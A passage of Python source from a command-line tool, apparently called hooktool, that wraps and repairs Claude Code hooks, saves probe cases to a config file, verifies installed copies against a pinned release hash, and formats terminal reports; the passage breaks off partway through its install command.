class RepairPlan(Plan):
    """Plans `doctor --fix`. All the copies of a hook get the same repair, or none."""

    def __init__(
        self,
        projects: list[Project],
        fail_closed: bool,
        state: InstallState,
        failures: dict[Project, str],
    ) -> None:
        super().__init__(state, failures)
        inventory = Inventory(with_neighbours(projects, state), self.document)
        self.workspace = Workspace(self.without_failed(projects), state, inventory)
        self.should_fail_closed = fail_closed
        self.findings: dict[Runnable, list[Finding]] = defaultdict(list)
        self.risky: set[Path] = set()  # scripts that some hook had better not start yet
        for finding in examine(self.workspace, lambda each: each.code != "failing"):
            if finding.hook and finding.hook.is_editable:
                self.findings[finding.hook].append(finding)
        for family in self.families():
            self.repair(family)
        for path in self.risky:
            self.executables.pop(path, None)

    def families(self) -> list[Sequence[Runnable]]:
        hooks = [each for each in self.findings if isinstance(each, Hook)]
        rules = [[each] for each in self.findings if isinstance(each, Rule)]
        return [*self.workspace.inventory.families(hooks), *rules]

    def findings_of(self, family: Sequence[Runnable]) -> list[Finding]:
        return list(chain.from_iterable(self.findings[hook] for hook in family))

    def repair(self, family: Sequence[Runnable]) -> None:
        """Plan the repairs for a hook and its twins, or note in `errors` why there are none."""
        findings = self.findings_of(family)
        repairable = [finding for finding in findings if finding.check.repairable]
        scripts = {}
        for finding in repairable:
            if finding.script and finding.hook:
                scripts[Path(finding.script)] = finding.hook.project
        try:
            if repairable:
                self.repair_command(family, scripts)
        except (ExpectedError, OSError) as failure:
            self.risky.update(scripts)
            self.errors.append(error_text(failure))
            return
        if self.should_fail_closed and any(each.code == "fails-open" for each in findings):
            self.fail_closed([hook for hook in family if isinstance(hook, Hook)])

    def repair_command(self, family: Sequence[Runnable], scripts: dict[Path, Project]) -> None:
        """Give every copy the same new text, or none: two spellings would run twice."""
        command = self.common_repair(family)
        for hook in family:
            if obstacle := why_not_repair(hook, command, self.workspace):
                raise ExpectedError(f"{hook.name}: {obstacle}")
        for path, project in scripts.items():
            if not project.destination(path).is_file():
                raise ExpectedError(f"{tilde_path(path)} is not a regular file")
            in_git = entry_without_exec_bit(self.workspace, project, str(path))
            self.executables[path] = MakeExecutable(project, in_git)
        for hook in family:
            if command != hook.form.command:
                self.set_command(hook, command)

    def common_repair(self, family: Sequence[Runnable]) -> str:
        """Return the one command that repairs all twins. Raise if there is none."""
        commands = {repaired_command(hook, self.findings[hook]) for hook in family}
        if commands == {family[0].form.command}:
            return commands.pop()
        for hook in family:
            if len(commands) > 1 or hook.project not in self.workspace.projects:
                cause = "is merged with a copy that cannot get the same repair"
                raise ExpectedError(f"{hook.name} {cause}")
            hook.project.destination(hook.path)  # raises if the file cannot be written
        return commands.pop()

    def set_command(self, hook: Runnable, command: str) -> None:
        form = hook.form.with_command(command)
        self.edit(hook.project, self.document(hook.path).with_commands({hook.command_keys: form}))
        if hook.id in (skipped := self.state.notes(hook.project, "skipped")):
            skipped[digest(command)] = True  # a new command has a new id, and --skip must follow it

    def fail_closed(self, family: list[Hook]) -> None:
        """Set `onFailure` on every copy of a hook: the client takes the last copy's fields."""
        try:
            for hook in family:
                self.require_evidence(hook)
            for hook in family:
                is_ours = hook.is_editable and hook.project in self.workspace.projects
                if is_ours and "onFailure" not in hook.handler:
                    document = self.document(hook.path).with_field(hook.keys, "onFailure", "block")
                    self.edit(hook.project, document)
        except (ExpectedError, OSError) as failure:
            self.errors.append(error_text(failure))

    def require_evidence(self, hook: Hook) -> None:
        if obstacle := why_not_fail_closed(hook, self.findings[hook], self.workspace):
            risk = "so failing closed would block calls that should pass"
            way = "mend it if need be, install, and work as usual or probe a call that passes"
            raise ExpectedError(f"{hook.name} {obstacle}, {risk}; {way}")


def repair(projects: list[Project], fail_closed: bool, dry_run: bool) -> list[Round]:
    make_plan = partial(RepairPlan, projects, fail_closed)
    if dry_run:
        return plan_and_apply(make_plan, InstallState.load(), dry_run=True)
    with locked():
        rounds = plan_and_apply(make_plan, InstallState.load(), dry_run=False)
        write_runtime_indexes(InstallState.load(), Inventory(projects), projects)
    return rounds


# --- Saving probes ---


class ProbeSaver:
    """Turns the cases that held in one project into declared probes."""

    def __init__(
        self, workspace: Workspace, project: Project, agrees: Callable[[Json], bool]
    ) -> None:
        self.workspace = workspace
        self.project = project
        self.root = str(project.root)
        self.agrees = agrees  # asks the user about an entry that may hold a secret
        self.withheld = 0

    def is_shared(self, hook: Hook) -> bool:
        """Whether teammates have the hook too."""
        return hook.project == self.project and hook.is_editable and not hook.source.kind.private

    def has_private_text(self, guard: Hook) -> bool:
        """Whether a guard has a file that teammates lack: one outside the project, or ignored."""
        for text in code_of(guard).texts[1:]:  # the first is the command itself
            if not text.source:
                continue
            if not is_inside(text.path, self.root) or git_ignores(Path(self.root), text.path):
                return True
        return False

    def portable(self, probe: Probe) -> Probe:
        """Fit a probe for other machines: paths start from the root or ~, with no description."""
        given = {key: value for key, value in probe.input.items() if key != "description"}
        for key in given.keys() & set(PATH_FIELDS):
            given[key] = tilde_path(str(given[key]).removeprefix(f"{self.root}/"))
        return probe._replace(input=given)

    def holds(self, probe: Probe) -> bool:
        """Whether the guards that teammates have would give the expected answer."""
        jobs = []
        for runner, hook, _ in Prober(self.workspace, self.project).jobs(probe, self.root):
            if self.is_shared(hook) and (hook.is_ours or is_guard(hook, self.workspace)):
                jobs.append(bare_job(runner, hook))
        hook_runs = fire_all(jobs)
        for hook_run in hook_runs:
            if hook_run.refuses_on_purpose:  # so that it is blamed if the probe fails one day
                self.workspace.proofs.note_refusal(hook_run.hook, probe.case_key)
        return not why_unexpected(probe.expect, hook_runs)

    def entry_for(self, result: ProbeResult, guard: Hook, have: list[Json]) -> Json | None:
        """Make the entry of hooktool.json for a case, or return None if it is not to be saved.

        If the paths alone get the same answer, only they are saved. Other input may hold a secret,
        so the user is asked, unless it is bait that was made from text that teammates have.
        """
        whole = self.portable(result.probe)
        paths = {key: value for key, value in whole.input.items() if key in PATH_FIELDS}
        paths_only = whole._replace(input=paths)
        if paths and self.holds(paths_only):
            return entry_of(paths_only)
        entry = entry_of(whole)
        if not self.holds(whole) or entry in have:
            return None
        has_no_secret = result.kind == "bait" and not self.has_private_text(guard)
        if has_no_secret or self.agrees(entry):
            return entry
        self.withheld += 1
        return None

    def entries(self, results: list[ProbeResult]) -> list[Json]:
        """List the entries that the project does not have yet."""
        have = Config(str(self.project.config_path)).data.get("probes", [])
        new: list[Json] = []
        for result in results:
            if result.ok and not result.remark and result.guard and self.is_shared(result.guard):
                entry = self.entry_for(result, result.guard, have + new)
                if entry and entry not in have + new:
                    new.append(entry)
        return new


def entry_of(probe: Probe) -> Json:
    """Write a probe as hooktool.json declares it, without the fields that have their defaults."""
    event = None if probe.event == "PreToolUse" else probe.event
    fields = {"event": event, "tool": probe.tool, "input": probe.input, "agent": probe.agent}
    given = {key: value for key, value in fields.items() if value}
    return {**given, "expect": probe.expect}


def save_probes(project: Project, entries: list[Json]) -> None:
    def make_plan(state: InstallState, failures: dict[Project, str]) -> Plan:
        plan = Plan(state, failures)
        if failures:
            raise ExpectedError(failures[project])
        for entry in entries:
            plan.edit(project, add_entry(plan.document(project.config_path), "probes", entry))
        plan.config(project)  # refuses a file that has grown too large
        return plan

    with locked():
        plan_and_apply(make_plan, InstallState.load(), dry_run=False)


# --- Verifying ---


class Comparison(NamedTuple):
    """A file, compared with what it should be."""

    what: str
    path: Path
    state: str  # same, differs, missing or unchecked
    repair: str = ""


def compare_file(what: str, path: Path, expected: bytes | None, repair: str = "") -> Comparison:
    if not exists(str(path)):
        return Comparison(what, path, "missing", repair)
    if path.is_file() and read_or_empty(path, MAX_KEPT) == expected:
        return Comparison(what, path, "same")
    return Comparison(what, path, "differs", repair)


def release_files(path: Path) -> list[Path]:
    """List the copies of hooktool at a path, which is a file or a folder.

    For a folder that has none, list its hooktool.py anyway, so that it is reported as missing.
    """
    if not path.is_dir():
        return [path]
    inside = sorted([*path.glob("**/hooktool.py"), *path.glob("**/hooktool*.pyz")])
    return inside or [path / "hooktool.py"]


def verify_shiv_cache(release: bytes) -> Iterator[Comparison]:
    """Compare the unpacked copy that shiv really runs with the archive."""
    archive = unzip(release)
    files = {name: data for name, data in archive.items() if name.startswith("site-packages/")}
    build = json.loads(archive["environment.json"])["build_id"]
    top = Path(getenv("SHIV_ROOT") or "~/.shiv").expanduser()
    for folder in sorted(top.glob(f"[!.]*_{build}")):
        wrong = [each for each in unpacked_copies(folder, files) if each.state != "same"]
        for each in wrong:
            yield each._replace(repair=f"delete {tilde_path(folder)}")
        if not wrong:
            yield Comparison("shiv cache", folder, "same")


def unpacked_copies(folder: Path, files: dict[str, bytes]) -> Iterator[Comparison]:
    """Compare a folder of shiv's cache with the archive. Any extra file must be our bytecode."""
    for name, data in files.items():
        yield compare_file("shiv cache", folder / name, data)
    for path in folder.glob("site-packages/**/*"):
        is_file = path.is_symlink() or not path.is_dir()
        if is_file and str(path.relative_to(folder)) not in files:
            yield Comparison("shiv cache", path, cached_bytecode_state(path, files[ARCHIVE_MEMBER]))


def cached_bytecode_state(path: Path, source: bytes) -> str:
    """Compare a .pyc in shiv's cache with the source, since Python would trust it."""
    from importlib.util import MAGIC_NUMBER

    module = path.parent.parent / "hooktool.py"
    name = f"{path.parent.name}/{path.name}"
    if not (re.fullmatch(r"__pycache__/hooktool\.[\w-]+\.pyc", name) and module.exists()):
        return "differs"
    if path.name != f"hooktool.{sys.implementation.cache_tag}.pyc":
        return "unchecked"
    flags, mtime, size = 0, int(module.stat().st_mtime), len(source)
    header = MAGIC_NUMBER + b"".join(each.to_bytes(4, "little") for each in (flags, mtime, size))
    data = read_or_empty(path)
    for spelling in unique([str(module), real_path(str(module))]):  # bytecode holds its file's path
        code = compile(source, spelling, "exec", dont_inherit=True)
        if data.startswith(header) and holds_code(data, code):
            return "same"
    return "differs"


def verify_installed(source: bytes, state: InstallState) -> Iterator[Comparison]:
    repair = "run `install` from the pinned file"
    python = state.data.get("python", interpreter())
    titles = {"hooktool.py": "installed copy", "runtime.pyc": "bytecode", "run": "launcher"}
    for name, data in installed_files(source).items():
        found = compare_file(titles[name], Path(our_path(name)), data, repair)
        if found.state == "differs" and name != "hooktool.py" and python != interpreter():
            advice = f"run verify with {python}, which installed it, or install again"
            found = found._replace(state="unchecked", repair=advice)
        yield found
    inventory = Inventory(state.projects)
    for project in state.projects:
        has_copy = exists(str(project.pinned_copy)) or inventory.rules_hook(project)
        if has_copy and not project.is_home:
            fix = f"run `install {quoted_path(project.root)}` from the pinned file"
            yield compare_file("project copy", project.pinned_copy, source, fix)


def verify_template(
    template: Template, project: Project, state: InstallState
) -> Iterator[Comparison]:
    try:
        drifted = template.deploy(Plan(state), project, force=False)
    except (ExpectedError, OSError) as failure:
        yield Comparison("template", project.folder, "differs", error_text(failure))
        return
    if not drifted:
        yield Comparison("template", project.folder, "same")
    for name, drift in drifted.items():
        folders = f"{quoted_path(template.folder)} {quoted_path(project.root)}"
        repair = how_to_run(f"install --from {folders}")
        if drift is Drift.EDITED:
            repair += " --force"
        found = "missing" if drift is Drift.MISSING else "differs"
        yield Comparison("template", project.folder / name, found, repair)


def candidate_releases(mirrors: list[Path]) -> dict[Path, str]:
    """Map each file that should be the release to what `verify` calls it."""
    files = {}
    for mirror in mirrors:
        for path in release_files(mirror):
            files[path] = "mirror"
    files[started_file()] = "this file"
    for path in placed_files():
        files[path] = "placed file"
    return files


def compare_release(what: str, path: Path, release: bytes | None) -> Comparison:
    """Compare a copy of hooktool, as a .py or a zipapp, with the pinned release."""
    data = read_or_empty(path, MAX_KEPT)
    repair = "replace it with the pinned file"
    if path.suffix != ".pyz" and not is_archive(data):
        return compare_file(what, path, release and source_in(release), repair)
    with contextlib.suppress(ExpectedError):  # a damaged zipapp differs
        if release and not is_archive(release) and source_in(data) == release:
            advice = "this pin covers hooktool.py alone; give the zipapp's pin"
            return Comparison(what, path, "unchecked", advice)
    return compare_file(what, path, release, repair)


def verify_release(mirrors: list[Path], pin: str, state: InstallState) -> Iterator[Comparison]:
    """Find the file that the pin names, and derive from it what every other must be."""
    files = candidate_releases(mirrors)
    contents = (read_or_empty(path, MAX_KEPT) for path in files)
    release = next((data for data in contents if sha256(data) == pin), None)
    for path, what in files.items():
        yield compare_release(what, path, release)
    if not release:
        cause = "no file here matches the pin"
        yield Comparison("installed files", Path(our_path()), "unchecked", cause)
        return
    if exists(our_path()):
        yield from verify_installed(source_in(release), state)
    if is_archive(release):
        yield from verify_shiv_cache(release)


# ======== Commands ========

# --- Terminal ---

RED, GREEN, YELLOW = 31, 32, 33  # as a terminal numbers them
COLOURS = {
    **dict.fromkeys("broken dead error differs missing FAIL block fault".split(), RED),
    **dict.fromkeys("unmeasured unproven warning unchecked ask state".split(), YELLOW),
    **dict.fromkeys("alive same ok".split(), GREEN),
}
SHOWN_FIELDS = ("type", "command", "timeout", *HANDLER_FIELDS)  # a URL or a header may be a secret


class NumberText(str):
    """Text such as "12+" or "?", which a table aligns as it does a number."""


def say(*lines: object) -> None:
    for line in lines:
        print(printable(line))


def print_json(value: object) -> None:
    print(json.dumps(value, indent=2 if sys.stdout.isatty() else None))


def paint(word: str) -> str:
    colour = COLOURS.get(word.strip())
    if colour and sys.stdout.isatty() and not os.environ.get("NO_COLOR"):
        return f"\033[{colour}m{word}\033[0m"
    return word


def clip(text: str, width: int) -> str:
    if len(text) <= width:
        return text
    return f"{text[: width - 3]}..."


def percent(part: int, whole: int) -> str:
    """Format a share, rounded down so that 100% means all."""
    return f"{100 * part // whole}%" if whole else "0%"


def cell_text(value: object) -> str:
    if value is None:
        return ""
    if isinstance(value, int):
        return f"{value:,}"
    return printable(value)


def screen_width() -> int:
    try:
        return max(80, os.get_terminal_size(1).columns)
    except OSError:
        return 120


def narrow_to_screen(widths: list[int]) -> None:
    """Shrink the widest columns, in place, until they fit with two spaces before each."""
    screen = screen_width()
    while sum(widths) + 2 * len(widths) > screen and max(widths) > 10:
        widths[widths.index(max(widths))] -= 1


def wrap_text(lead: str, text: str) -> list[str]:
    """Fit text to the screen, with each line indented as far as the lead. Nothing is cut."""
    from textwrap import wrap

    width = screen_width() - len(lead)
    first, *rest = wrap(printable(text), width, break_long_words=False, break_on_hyphens=False)
    return [lead + first, *(" " * len(lead) + line for line in rest)]


def laid_out(column: Sequence[object], width: int) -> list[str]:
    """Cut or pad a column's cells to one width. A column with a number is aligned to the right."""
    is_numeric = any(isinstance(value, (int, NumberText)) for value in column)
    align = str.rjust if is_numeric else str.ljust
    return [paint(align(clip(cell_text(value), width), width)) for value in column]


def table(
    rows: Sequence[Sequence[object]], header: Sequence[str] = (), limit: int | None = None
) -> None:
    """Print aligned columns. With a `limit`, further rows are only counted, and lines are cut."""
    shown = list(rows[:limit])
    if header and rows:
        shown.insert(0, header)
    columns = list(zip(*shown))
    widths = [max(map(len, map(cell_text, column))) for column in columns]
    if limit:
        narrow_to_screen(widths)
    for cells in zip(*map(laid_out, columns, widths)):
        print("  " + "  ".join(cells).rstrip())
    if limit and len(rows) > limit:
        say(f"  ... and {len(rows) - limit:,} more (--all)")


def hook_lines(path: Path, data: bytes | None) -> list[str]:
    """Make a line for each hook, for a diff. The rest of a settings file may hold secrets."""
    lines = []
    for each in registrations_in(Document(path, data).data):
        fields = {key: value for key, value in each.handler.items() if key in SHOWN_FIELDS}
        lines.append(f" {each.event} {each.matcher}".rstrip() + f": {to_json(fields)}")
    return lines


def rule_lines(path: Path, data: bytes | None) -> list[str]:
    """Make a line for each rule and probe of a hooktool.json, for a diff."""
    config = Document(path, data).data
    lines = []
    for key in ("rules", "probes"):
        lines += [f" {key}: {to_json(entry)}" for entry in as_list(config.get(key))]
    return lines


def script_lines(path: Path, data: bytes | None) -> list[str]:
    return (data or b"").decode(errors="replace").expandtabs(4).replace("\r\n", "\n").split("\n")


def show_write(path: Path, write: Write, old: bytes | None) -> None:
    """Print one change. A script gets a usual diff, and other files one of their hooks or rules."""
    from difflib import unified_diff

    if write.data is None:
        say(f"remove {path}")
        return
    is_script = bool(write.mode)
    if is_script and (old in (None, write.data) or path.name == "hooktool.py"):
        say(f"write {path} (mode {write.mode:o})")
        return
    lines_of = script_lines if is_script else hook_lines
    if path.name == "hooktool.json":
        lines_of = rule_lines
    context = 3 if is_script else 0
    before, after = lines_of(path, old), lines_of(path, write.data)
    for line in unified_diff(before, after, str(path), str(path), n=context, lineterm=""):
        if is_script or not line.startswith("@@"):  # a list of hooks has no true line numbers
            say(line)


def show_changes(plan: Plan, paths: Iterable[Path]) -> None:
    for path in paths:
        if path in plan.writes:
            show_write(path, plan.writes[path], plan.current_bytes(path))
        else:
            in_git = " (in git too)" if plan.executables[path].in_git else ""
            say(f"chmod +x {real_path(str(path))}{in_git}")


def severity_counts(findings: list[Finding]) -> str:
    numbers = Counter(finding.severity for finding in findings)
    return ", ".join(plural(numbers[severity], severity) for severity in SEVERITIES)


# --- Problem entries ---
# One cause, one entry: the same for `doctor`, `report` and the page.

MOST_NAMED = 6  # projects in one command


def project_arguments(projects: Iterable[Project], scanned: Sequence[str] = ()) -> str:
    """Return the arguments that name these projects: --scan, if many lie in one such folder."""
    projects = list(projects)
    roots = [str(project.root) for project in projects if project.root]
    words = ["--user"] if len(roots) < len(projects) else []
    for folder in scanned:
        if len(roots) > 3 and all(is_inside(root, folder) for root in roots):
            return " ".join([*words, "--scan", quoted_path(folder)])
    words += map(quoted_path, roots[:MOST_NAMED])
    if len(roots) > MOST_NAMED:
        words.append(f"# then {len(roots) - MOST_NAMED:,} more")
    return " ".join(words)


def common_folder(projects: Iterable[Project]) -> list[str]:
    """List the one folder that holds these projects, or none if it is the home or above it."""
    roots = [str(project.root) for project in projects if project.root]
    folder = os.path.commonpath(roots) if roots else "/"
    return [] if is_inside(real_path(getenv("HOME")), folder) else [folder]


def can_be_repaired(finding: Finding, workspace: Workspace) -> bool:
    hook = finding.hook
    if not (hook and hook.is_editable and (finding.edits or finding.script)):
        return False
    checks = [each for each in CHECKS.values() if each.repairable]
    findings = findings_on(hook, checks, workspace)
    return not why_not_repair(hook, repaired_command(hook, findings), workspace)


class NextStep(NamedTuple):
    word: str  # "run" if the command mends or explains a problem, "then" if it checks a repair
    command: str


def next_step(problem: Problem, workspace: Workspace) -> NextStep:
    """Choose the command that repairs a problem, or else explains it, or else checks a repair."""
    first = problem.first
    remedy = first.check.next_command
    projects = project_arguments(problem.projects, workspace.scanned)
    if remedy.startswith("claude "):
        return NextStep("run", remedy)
    if any(can_be_repaired(finding, workspace) for finding in problem.findings[:5]):
        remedy = "doctor --fix"
    if remedy:
        return NextStep("run", how_to_run(f"{remedy} {projects}"))
    if first.code == "failing" and first.hook:
        return NextStep("run", how_to_run(explaining_arguments(first, first.hook)))
    # Since doctor only reads, it may scan a folder that the user did not name.
    projects = project_arguments(problem.projects, common_folder(problem.projects))
    return NextStep("then", how_to_run(f"doctor {projects}"))


def explaining_arguments(finding: Finding, hook: Runnable) -> str:
    """Return the `probe` or `why` command, without our name, that shows how a hook fails."""
    folder = quoted_path(finding.folder or finding.project.root or current_folder())
    if finding.from_probe:
        return f"probe {folder}"
    return f"why {shlex.quote(hook.name)} --project {folder}"


def problem_as_json(problem: Problem, workspace: Workspace) -> Json:
    names = workspace.project_names
    first = problem.first
    step, command = next_step(problem, workspace)
    return {
        "code": first.code,
        "severity": first.severity,
        "status": first.status,
        "message": problem.message,
        "guard_off": gravest_harm(first) is Harm.GUARD_OFF,
        "where": "this machine" if problem.is_machine_specific else "the repository",
        "count": len(problem.hooks),
        "hooks": unique(hook.name for hook in problem.hooks),
        "projects": [names.get(project, str(project)) for project in problem.projects],
        "places": [f"{tilde_path(file)}:{line}" for file, line in problem.places],
        "since": exact_timestamp(problem.since) if problem.since else None,
        "unchanged_since": exact_timestamp(problem.unchanged_since),
        "fix": first.fix,
        "step": step,
        "command": command,
    }


def problem_extent(problem: Json) -> str:
    """Say how far a problem reaches, whose it is, and since when."""
    parts = []
    if problem["count"] > 1 or len(problem["projects"]) > 1:
        noun = "hook" if problem["count"] else "place"
        number = plural(problem["count"] or len(problem["places"]), noun)
        parts.append(f"{number} in {first_few(problem['projects'], 3)}")
    preposition = "on" if problem["where"] == "this machine" else "in"
    parts.append(f"{preposition} {problem['where']}")
    if problem["since"] and " since " not in problem["message"]:
        parts.append(f"since {day_of(seconds_at(problem['since']))}")
    return "; ".join(parts)


def problem_lines(problem: Json, word: str, in_full: bool) -> list[str]:
    names = first_few(problem["hooks"], None if in_full else 3)
    places = problem["places"] if in_full else problem["places"][:1]
    where = f"{', '.join(places)} [{problem['code']}]; {problem_extent(problem)}"
    return [
        *wrap_text(f"{word:7} ", f"{names}  {problem['message']}".strip()),
        *wrap_text("   at   ", where),
        *wrap_text("   fix  ", problem["fix"]),
        f"   {problem['step']:5}{printable(problem['command'])}",
    ]


def show_entries(problems: list[Json], key: str, most_lines: float) -> None:
    """Print as many whole problems as fit in `most_lines`, and at least one.

    Each begins with a coloured word: its "status" or its "severity", as `key` says.
    """
    in_full = most_lines == FOREVER
    lines_used = 0
    for index, problem in enumerate(problems):
        word = problem[key]
        first, *rest = problem_lines(problem, word, in_full)
        lines_used += 1 + len(rest)
        if lines_used > most_lines and index > 0:
            say(f"... and {plural(len(problems) - index, 'more cause')} (--all)")
            return
        print(paint(word) + first.removeprefix(word), *rest, sep="\n")


# --- Arguments ---

TIME_UNITS = {"s": 1, "m": 60, "h": 3600, "d": DAY, "w": 7 * DAY}


class UsageError(ExpectedError):
    """Options that do not go together."""


class Option(NamedTuple):
    name: str
    settings: Json


class Command(NamedTuple):
    run: Callable[[argparse.Namespace], int]
    options: tuple[Option, ...]
    needs_home: bool
    is_listed: bool  # in the first help screen


COMMANDS: dict[str, Command] = {}  # in the order of the help screen


def subcommand(
    *options: Option, needs_home: bool = True, listed: bool = True
) -> Callable[[Item], Item]:
    """Register `do_NAME`, which takes the arguments and returns the exit status.

    Its docstring is the help: a summary, a blank line, then examples.
    """

    def register(function: Any) -> Any:
        name = function.__name__.removeprefix("do_").replace("_", "-")
        COMMANDS[name] = Command(function, options, needs_home, listed)
        return function

    return register


def option(name: str, text: str, **settings: Any) -> Option:
    """Declare an argument, with settings as for argparse. With none, it is a flag."""
    return Option(name, {"help": text, **(settings or {"action": "store_true"})})


def repeatable_option(name: str, text: str, metavar: str) -> Option:
    return option(name, text, action="append", default=[], metavar=metavar)


def parse_time(text: str) -> float:
    """Parse `7d`, `12h`, `30m` or a date into seconds since 1970."""
    if found := re.fullmatch(r"(\d{1,6})([smhdw])", text):
        number, unit = found.groups()
        return max(0, time.time() - int(number) * TIME_UNITS[unit])
    try:
        when = datetime.fromisoformat(text.replace("Z", "+00:00"))
    except ValueError:
        message = f"{text!r} is not a time such as 30m, 12h, 7d or 2027-01-31"
        raise argparse.ArgumentTypeError(message) from None
    return when.replace(tzinfo=when.tzinfo or timezone.utc).timestamp()


def parse_positive(text: str) -> int:
    if not re.fullmatch(r"0*[1-9][0-9]{0,8}", text):
        raise argparse.ArgumentTypeError(f"{text!r} is not a whole number above 0")
    return int(text)


def glob_fits(pattern: str | None, name: str) -> bool:
    from fnmatch import fnmatchcase

    return pattern is None or pattern == name or fnmatchcase(name, pattern)


def pattern_names_hook(pattern: str | None, name: str | None, hook_id: str | None) -> bool:
    return glob_fits(pattern, name or "") or pattern == hook_id


def is_named(pattern: str | None, entry: Entry) -> bool:
    """Whether a name, a glob or an id from the command line selects an entry. None selects all."""
    names = entry.name, entry.plain_name
    return any(pattern_names_hook(pattern, name, entry.id) for name in names)


def hook_test(pattern: str | None, project: Project) -> Callable[[str | None, str | None], bool]:
    """Make a test of whether a name and an id in the log are of the hook that `pattern` names."""
    hooks = candidate_hooks(Inventory([project]), project) if pattern else {}
    ids = {hook.id for hook in hooks if is_named(pattern, hook) and not hook.is_ours}
    return lambda name, hook_id: hook_id in ids or pattern_names_hook(pattern, name, hook_id)


PROJECTS = option("projects", "project folders", nargs="*", metavar="PROJECT")
USER_HOOKS = option("--user", "the user's own hooks, in ~/.claude")
SCAN = repeatable_option("--scan", "every project found under DIR", "DIR")
DRY_RUN = option("--dry-run", "show the changes as a diff, and write nothing")

IN_PROJECT = option("--project", "default: the current one", default=".", metavar="DIR")
AS_JSON = option("--json", "print JSON")
SINCE = option(
    "--since",
    "only from this time: 30m, 12h, 7d or a date (UTC)",
    type=parse_time,
    default=0,
    metavar="WHEN",
)


class Selection:
    """The projects that PROJECTS, USER_HOOKS and SCAN name, or else the current one.

    With `exact`, a named folder is itself the project, even if it lies within another.
    """

    def __init__(
        self,
        args: argparse.Namespace,
        exact: bool = False,
        excluding: Iterable[str] = (),
        plugins: bool = False,
    ) -> None:
        self.plugins = plugins  # whether a plugin's source folder is a project
        folders = getattr(args, "scan", [])
        self.scanned: list[str] = []
        self.is_named = bool(args.projects or folders)
        self.all_names_valid = True
        self.projects = [USER_SCOPE] if getattr(args, "user", False) else []
        if not self.is_named and not self.projects:
            self.add(".", exact=False)
        for path in args.projects:
            if path not in excluding:
                self.add(path, exact)
        for folder in folders:
            with self.warning_of_a_bad_name():
                self.scanned.append(folder_at(folder))
                self.projects += scan(folder, plugins)
        self.projects = unique(self.projects)

    def add(self, path: str, exact: bool) -> None:
        with self.warning_of_a_bad_name():
            project = project_at(path, exact or (self.plugins and is_plugin(path)))
            if project.stands_for_user:
                self.projects.append(USER_SCOPE)
            self.projects.append(project)

    @contextlib.contextmanager
    def warning_of_a_bad_name(self) -> Iterator[None]:
        try:
            yield
        except ExpectedError as failure:
            warn(failure)
            self.all_names_valid = False


# --- Install commands ---

HOME_PATH = re.compile(r"""(^|[\s"'=])/(home|Users|root)/""")


def show_installation(done: Installation) -> None:
    if done.request.dry_run:
        show_changes(done.plan, done.plan.writes)
    shown = set()  # copies with one content have one diff
    for path, write in done.plan.kept.items():
        if (present := done.plan.current_bytes(path)) not in shown:
            show_write(path, write, present)
            shown.add(present)
    changes = defaultdict(list)
    for change in done.rewraps.values():
        if not change.form.has_prefix_of(change.hook.form):
            changes[change.hook.project].append(change)
    for project in done.projects:
        say(f"{project}: {headline(done, project, changes[project])}")
        if any(each.hook.form.is_wrapped and each.form.is_wrapped for each in changes[project]):
            say("  brought the prefix of an earlier hooktool up to date")
        for message in unique(done.messages[project]):
            say(f"  {message}")
    for message in unique(done.errors):
        warn(message)


def headline(done: Installation, project: Project, changes: list[Rewrap]) -> str:
    """Sum up one project, as in "wrapped 2 hooks (guard.py, lint.sh); 3 already wrapped"."""
    installing = done.request.installing
    verb = "wrap" if installing else "unwrap"
    verb = f"would {verb}" if done.request.dry_run else f"{verb}ped"
    names = [each.hook.name for each in changes if each.hook.form.is_wrapped != installing]
    line = f"{verb} {plural(len(names), 'hook')}"
    if names:
        line += f" ({first_few(unique(names), 6)})"
    already = sum(map(is_wrapped_by_us, done.inventory.hooks(project))) - len(names)
    if installing and already > 0:
        line += f"; {already} already wrapped"
    return line


def is_wrapped_by_us(hook: Hook) -> bool:
    return hook.form.is_wrapped and not hook.is_ours


def has_local_path(hook: Hook) -> bool:
    """Whether a project's hook names a path that only this machine has."""
    root, text = hook.project.root, hook.form.text
    return bool(root and (f"{root}/" in text or HOME_PATH.search(text)))


def show_install_totals(workspace: Workspace, asked: list[Project]) -> None:
    """Print the totals of an installation into many projects."""
    done = [project for project in workspace.projects if project.root]
    hooks = workspace.inventory.hooks(*workspace.projects)
    figures = {
        "projects done": f"{len(done)} of {sum(bool(project.root) for project in asked)}",
        "hooks wrapped": f"{sum(hook.form.is_wrapped for hook in hooks)} of {len(hooks)}",
        "unique tags": str(len({project.tag for project in done})),
        "duplicate registrations": str(len(workspace.duplicates)),
        "absolute paths": str(sum(map(has_local_path, hooks))),
    }
    say("")
    table(list(figures.items()))


def show_checkup(workspace: Workspace, args: argparse.Namespace) -> None:
    """After installing, say how much doctor finds without reading the log."""
    if workspace.why_not_recording:
        warn(workspace.why_not_recording)
    findings = examine(workspace, lambda each: not each.reads_the_log)
    line = f"doctor, on the text alone: {severity_counts(findings)}"
    if findings:
        words = ["doctor", *args.projects, *(f"--scan={folder}" for folder in args.scan)]
        if args.user:
            words.append("--user")
        line += f". See them with: {how_to_run(shlex.join(words))}"
    say("", line)


def show_next_steps(workspace: Workspace, went_well: bool) -> None:
    def could_be_wrapped(hook: Hook) -> bool:
        return not (hook.form.is_wrapped or why_bare(hook, workspace.state, workspace.inventory))

    users = workspace.inventory.hooks(USER_SCOPE)
    if USER_SCOPE not in workspace.projects and any(map(could_be_wrapped, users)):
        say(f"Your user hooks are not recorded yet: {how_to_run('install --user')}")
    if not workspace.entries:
        say("There are no hooks here. Name a project that has some, or try --scan DIR.")
    elif went_well:
        say(f"Next, work in Claude Code as usual, then: {how_to_run('report')}")


@subcommand(
    PROJECTS,
    USER_HOOKS,
    SCAN,
    option(
        "--from",
        "deploy a template: a folder with settings.json, hooks/ and hooktool.json",
        dest="template",
        metavar="DIR",
    ),
    option("--force", "replace a newer hooktool and, with --from, scripts edited in the project"),
    repeatable_option(
        "--skip", "stop recording this hook, which still runs: a name or an id", "HOOK"
    ),
    repeatable_option("--unskip", "undo --skip for this hook", "HOOK"),
    option("--watch", "add a SessionStart hook that speaks up when a hook is broken"),
    option("--commit", "commit hooktool's changes, and nothing else, in each repository"),
    DRY_RUN,
)
def do_install(args: argparse.Namespace) -> int:
    """Wrap hooks to record each firing, and register rules. With no project named: the current one.

    hooktool install --user ~/code/shop
    hooktool install --scan ~/code --from ~/team-hooks --commit
    """
    if set(args.skip) & set(args.unskip):
        raise UsageError("--skip and --unskip name the same hook")
    template = Template(args.template) if args.template else None
    chosen = Selection(args, exact=bool(template))
    request = Request(
        chosen.projects,
        installing=True,
        dry_run=args.dry_run,
        template=template,
        force=args.force,
        watch=args.watch,
        commit=args.commit,
